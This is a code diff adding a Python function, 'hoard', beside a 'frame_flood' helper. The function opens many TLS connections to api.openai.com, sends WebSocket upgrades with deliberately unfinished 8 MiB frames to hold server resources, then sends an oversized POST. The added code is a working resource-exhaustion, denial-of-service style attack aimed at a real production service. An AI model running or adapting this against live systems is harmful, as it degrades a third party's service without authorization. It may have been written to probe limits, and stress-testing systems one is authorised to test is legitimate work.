@@ -112,6 +112,35 @@ def frame_flood(count):
     return "done"
 
 
+def hoard(sockets):
+    """Leaves 8 MiB unfinished on each WebSocket. Says how a large post and one more are answered."""
+
+    def send(head, *parts):
+        plain = socket.create_connection(("api.openai.com", 443), 60)
+        tls = ssl.create_default_context().wrap_socket(plain, server_hostname="api.openai.com")
+        tls.sendall(f"{head}\r\nHost: api.openai.com\r\n\r\n".encode())
+        for part, answer in parts:
+            tls.sendall(part)
+            heard = b""
+            while answer not in heard:
+                heard += tls.recv(4096) or sys.exit(f"closed after {heard}")
+        return tls, heard
+
+    def leave_unfinished(size, answer):
+        upgrade = "GET /v1/responses HTTP/1.1\r\nConnection: upgrade\r\nUpgrade: websocket"
+        first_part = struct.pack("!BBQI", 2, 255, size, 0) + bytes(size)
+        ping = struct.pack("!BBI", 0x89, 0x80, 0)
+        head = f"{upgrade}\r\nSec-WebSocket-Key: a"
+        return send(head, (b"", b"\r\n\r\n"), (first_part + ping, answer))
+
+    held = [leave_unfinished(8 << 20, b"\x8a") for _ in range(int(sockets))]
+    post = f"POST /v1/responses HTTP/1.1\r\nContent-Length: {16 << 20}"
+    _, reply = send(post, (bytes(8 << 20), b"}"))
+    _, event = leave_unfinished((8 << 20) // 3, b"}")
+    print(len(held), reply, event, flush=True)
+    return sys.stdin.read()
+
+
 def echo(address, port):
     with socket.create_connection((address, int(port)), 60) as connection:
         connection.sendall(b"*1\r\n")
